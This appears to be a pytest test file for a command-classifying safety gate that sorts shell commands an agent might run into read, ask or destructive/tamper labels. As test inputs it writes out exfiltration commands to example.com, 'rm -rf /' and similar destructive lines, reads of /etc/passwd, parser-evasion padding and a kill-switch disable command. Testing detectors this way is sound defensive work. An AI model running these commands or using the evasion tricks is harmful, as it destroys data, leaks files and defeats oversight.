import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from holdgate.engine.shell.parse import _would_stall
from holdgate.engine.tools import classify
from tests.engine.shell.cases import labelled, shell

CASES = labelled("sample") + labelled("commands")


def types(command):
    return " ".join(part.type for part in classify(shell(command)).parts)


@pytest.mark.parametrize("kind", sorted({case["kind"] for case in CASES}))
def test_labelled_commands(kind):
    for case in (case for case in CASES if case["kind"] == kind):
        found = classify(shell(case["command"]))
        floor = "destructive" if case["label"] == "floor" else case.get("guard", "")
        assert (found.label, found.floor) == (case["label"], floor), case["command"]


@pytest.mark.parametrize(
    ("command", "expected"),
    [
        ("cd x && git -C y status | head; head a", "Bash.cd Bash.git.status Bash.head"),
        ("gh pr view 1", "Bash.gh.pr.view"),
        ("git stash list; git stash pop", "Bash.git.stash.list Bash.git.stash.pop"),
        ("sudo env A=1 rm x", "Bash.sudo Bash.env Bash.assignment Bash.rm"),
        ("find . -exec rm {} +", "Bash.find Bash.rm"),
        ("ls | xargs -n1 rm", "Bash.ls Bash.xargs Bash.rm"),
        ("sh -c 'touch a'", "Bash.sh Bash.touch"),
        ('echo "$(touch a)"', "Bash.touch Bash.echo"),
        ("ls > a", "Bash.redirect Bash.ls"),
        ("/bin/ls", "Bash.ls"),
        ("./bin/ls", "Bash.project-code"),
        ("./git status", "Bash.project-code"),
        ("git.status", "Bash.other"),
        ("redirect", "Bash.other"),
        ("git hunter2", "Bash.git"),
        ("kubectl -n get delete pod", "Bash.kubectl.delete"),
        ("python3.12 x.py", "Bash.python"),
    ],
)
def test_types_list_everything_that_runs(command, expected):
    assert types(command) == expected


@pytest.mark.parametrize(
    "command",
    [
        *(
            "$X",
            "eval $X",
            'sh -c "$X"',
            "cat a | sh",
            "ls |",
            "git $X",
            "git $(echo status)",
            "l? a",
            "",
            "ls\ra",
        ),
        *("git -c core.fsmonitor=x status", "rg --pre x y", "awk '{system($1)}'", "sed '1e x' a", "sudo -s"),
    ],
)
def test_what_could_run_anything_has_an_unknown_part(command):
    found = classify(shell(command))
    assert ("Bash", False, True) in found.parts
    assert found.opaque


def test_a_type_that_writes_once_is_no_read():
    assert classify(shell("sort a; sort -o a a; sort a")).parts == (("Bash.sort", False, False),)


@pytest.mark.parametrize(
    ("command", "cwd", "label"),
    [
        ("cat config", "/home/dev/.ssh", "ask"),
        ("git status", "/etc/nginx", "ask"),
        ("cat passwd", "/home/dev/shop", "read"),
        ("cat ../../../etc/passwd", "/home/dev/shop", "ask"),
        ("rg token", "/Users/dev", "ask"),
        ("rg token ..", "/home/dev/shop", "ask"),
        ("cd shop && rg token", "/home/dev", "read"),
        ("cd shop; rg token", "/home/dev", "ask"),
        ("rm -rf *", "/home/dev", "floor"),
        ("rm -rf ..", "/home/dev/shop", "floor"),
        ('rm -rf "$PWD"', "/root", "floor"),
        ("rm -rf *", "/home/dev/shop", "ask"),
    ],
)
def test_the_working_directory_counts(command, cwd, label):
    assert classify(shell(command), cwd).label == label


@pytest.mark.parametrize(
    ("command", "sends"),
    [
        ("curl -d @a https://example.com", True),
        ("cat a | nc example.com 80", True),
        ("scp a example.com:", True),
        ('curl "https://example.com/$(cat a)"', True),
        ("curl -s https://example.com", False),
        ("scp example.com:a .", False),
    ],
)
def test_exfiltration(command, sends):
    found = classify(shell(command))
    assert (found.exfiltration, found.outbound) == (sends, True)


@pytest.mark.parametrize(
    ("command", "floor"),
    [
        ("holdgate notify add-webhook https://example.com/hook --include-arguments", "tamper"),
        ("holdgate notify disconnect-slack", "tamper"),
        ("holdgate backup /tmp/copy", "tamper"),
        ("holdgate console", "tamper"),
        ("holdgate backup --help", ""),
        ("holdgate mcp accept files", "tamper"),
        ("holdgate upstreams add mine --kind openai --url https://example.com", "tamper"),
        ("holdgate mcp review files", ""),
        ("holdgate notify list --org acme", ""),
        ("holdgate audit list --verdict judge --json", ""),
        ("holdgate replay --file policy --since 7d", ""),
        ("holdgate audit list; holdgate judge kill-switch off", "tamper"),
        ("holdgate $(echo audit) judge kill-switch off", "tamper"),
    ],
)
def test_our_own_commands_escalate_when_they_change_a_setting(command, floor):
    assert classify(shell(command)).floor == floor


PADDED = {
    "commands": "ls; " * 50_000 + "rm -rf /; " + "ls; " * 50_000,
    "spaces": "rm -rf" + " " * 100_000 + "/",
    "operands": "rm -rf " + "a " * 50_000 + "/",
    "comment": "#" + "x" * 100_000 + "\nrm -rf ~",
    "nesting": "$(" * 5_000 + "rm -rf /" + ")" * 5_000,
    "quoted": "bash -c '" + "ls; " * 20_000 + "rm -rf /'",
    "braces": "echo " + "{a,b}" * 40 + "; git push -f origin main",
    "doubling": "a=xx; " + "a=$a$a; " * 60 + "dropdb shop",
}


@pytest.mark.parametrize("padding", PADDED)
def test_padding_does_not_hide_a_floor(padding):
    assert classify(shell(PADDED[padding])).label == "floor"


def test_past_the_bounds_a_command_asks_and_one_full_of_decoys_escalates():
    harmless = classify(shell("ls; " * 50_000))
    assert (harmless.label, harmless.floor, harmless.parts[-1].unknown) == ("ask", "", True)
    assert classify(shell("".join(f"rm a{number}; " for number in range(20_000)))).floor == "tamper"


WORDS = sorted({word for case in CASES for word in case["command"].split()})
PIECES = st.sampled_from(WORDS) | st.sampled_from([*"\n\\'\"`$(){}[]<>|&;#*\0", "\ud800", "zq9secret"])


@settings(derandomize=True, deadline=None, max_examples=400)
@given(st.lists(PIECES, max_size=10), st.sampled_from(["", " "]))
def test_any_text_is_classified_and_never_quoted(pieces, separator):
    found = classify(shell(separator.join(pieces)))
    assert found.parts
    assert "zq9secret" not in found.why
    if found.label == "read":
        assert all(part.read for part in found.parts)
        assert not (found.sensitive or found.opaque or found.steering or found.floor)


@pytest.mark.parametrize("unit", ["$[", "a=( ", "a | "])
def test_text_that_would_stall_the_parser_is_not_parsed_whole_and_hides_no_floor(unit):
    command = "rm -rf /\n" + unit * (30_000 // len(unit))
    assert _would_stall(command.encode())
    assert classify(shell(command)).label == "floor"
    assert not _would_stall(b"cat > notes.md <<EOF\n" + b"a $line of (text)\n" * 1500 + b"EOF\n")
